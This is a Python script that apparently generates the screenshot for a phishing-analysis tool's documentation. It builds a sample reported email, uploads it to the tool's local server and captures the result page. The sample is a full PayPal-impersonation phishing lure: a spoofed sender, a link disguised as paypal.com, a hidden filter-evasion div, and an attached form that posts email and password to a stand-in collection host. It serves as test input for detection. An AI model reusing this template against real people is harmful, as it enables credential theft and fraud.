"""Retakes analyst-page.png with the built-in model. Needs the dev extra, and chromium on the PATH."""

import shutil
import subprocess
import sys
import tempfile
from email.message import EmailMessage
from pathlib import Path

from playwright.sync_api import sync_playwright

# Model-written.
BODY = """<p>Dear customer,</p>
<p>We noticed an unusual sign-in and have limited your account. To restore access, you must verify your identity
within 24 hours, or your account will be permanently suspended.</p>
<p><a href="https://paypal.com.account-review.example/signin?id=8841">https://www.paypal.com/signin</a></p>
<p>You can also complete the attached form. Thank you for helping us keep your account secure.</p>
<p>PayPal Account Review</p>
<p><a href="https://www.paypal.com/help">Help centre</a></p>
<div style="display:none">Minutes of the garden committee: the tulip bulbs arrive on Thursday.</div>"""


def example_message() -> bytes:
    message = EmailMessage()
    message["From"] = "PayPal Service <service@account-review.example>"
    message["Reply-To"] = "case-8841@mailbox.example"
    message["Subject"] = "Action required: your account has been limited"
    message.set_content(BODY, subtype="html")
    form = '<form action="https://collect.example/post"><input name="email"><input type="password"></form>'
    message.add_attachment(form, subtype="html", filename="Restore-access.html")
    return message.as_bytes()


def main() -> None:
    with tempfile.TemporaryDirectory() as folder, sync_playwright() as playwright:
        options = ["--http", "127.0.0.1:0", "--workers", "1", "--feedback", f"{folder}/feedback", *sys.argv[1:]]
        command = [sys.executable, "-m", "baitless", "serve", *options]
        with subprocess.Popen(command, stderr=subprocess.PIPE, text=True) as server:
            try:
                line = next(line for line in server.stderr if "listens on" in line or line.startswith("error"))
                if line.startswith("error"):
                    sys.exit(line)
                address = line.split()[-1]
                browser = playwright.chromium.launch(executable_path=shutil.which("chromium"))
                page = browser.new_page(viewport={"width": 1200, "height": 600}, device_scale_factor=1.5)
                page.goto(f"http://{address}/")
                file = {"name": "reported.eml", "mimeType": "message/rfc822", "buffer": example_message()}
                page.set_input_files("#file", file)
                page.wait_for_selector("#result")
                page.screenshot(path=Path(__file__).with_name("analyst-page.png"), full_page=True)
            finally:
                server.terminate()


if __name__ == "__main__":
    main()
